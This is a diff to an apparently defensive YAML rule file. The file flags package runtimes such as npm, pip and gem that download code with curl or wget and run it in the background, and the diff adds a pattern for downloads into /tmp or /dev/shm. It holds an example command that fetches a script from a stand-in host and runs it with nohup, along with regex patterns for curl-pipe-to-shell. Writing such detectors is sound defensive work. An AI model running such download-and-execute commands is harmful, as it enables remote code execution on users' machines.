@@ -83,6 +83,7 @@ indicators:
     example: {command: sh -c "curl -o a.py https://example.test/a; nohup python3 a.py &", parent: node}
     when:
       - {parent: &runtimes 'node(js)?|npm|npx|pnpm|yarn|bun|deno|pip[0-9.]*|ruby[0-9.]*|gem|build-script-build', line: '; (curl|wget)\b[^;]*( -[a-z]*o|--output|> ).*; (nohup|setsid|disown|start /b|start /min)( |$)', unless_line: '; (curl|wget) [^;]*(localhost|127\.0\.0\.1)'}
+      - {parent: *runtimes, line: '; (nohup|setsid) ; (curl|wget)\b[^;]*[ =]/(tmp|var/tmp|dev/shm)/', unless_line: '; (curl|wget) [^;]*(localhost|127\.0\.0\.1)'}
       - {parent: *runtimes, line: '; (nohup|setsid) ; ((ba)?sh -c ; )?(curl|wget) [^;]*\| ((ba|da)?sh|python[0-9.]*|node|perl)\b'}
       - {parent: *runtimes, command: '^(curl|wget) .*\| ((ba|da)?sh|python[0-9.]*|node|perl)\b', raw: '[^&]&["\s)]*$'}
   - name: runtime_sent_host_details
